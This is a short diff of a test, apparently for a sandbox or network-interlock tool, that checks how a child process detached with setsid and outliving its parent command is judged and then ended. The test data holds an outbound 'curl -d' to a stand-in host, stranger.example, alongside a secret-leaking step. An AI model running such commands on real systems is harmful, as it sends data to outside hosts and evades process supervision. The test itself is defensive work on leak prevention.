@@ -57,7 +57,8 @@ def is_gone(pid):
 
 
 def test_a_child_that_outlives_the_command_is_judged_and_then_ended(network, secret, stranger):
-    late = f"echo $$; while kill -0 $0; do sleep .05; done; {LEAK}; curl -d late https://stranger.example/; sleep 99"
+    outlive = "echo $$; while kill -0 $0; do sleep .05; done"
+    late = f"{outlive}; {LEAK}; curl -d late https://stranger.example/; sleep 99"
     done = network.interlock("exec", "--linger", "4", "--", "sh", "-c", f"setsid sh -c '{late}' $$ &")
     assert (stranger.got("late"), stranger.got(secret)) == (True, False)
     assert is_gone(int(done.stdout.split()[0]))
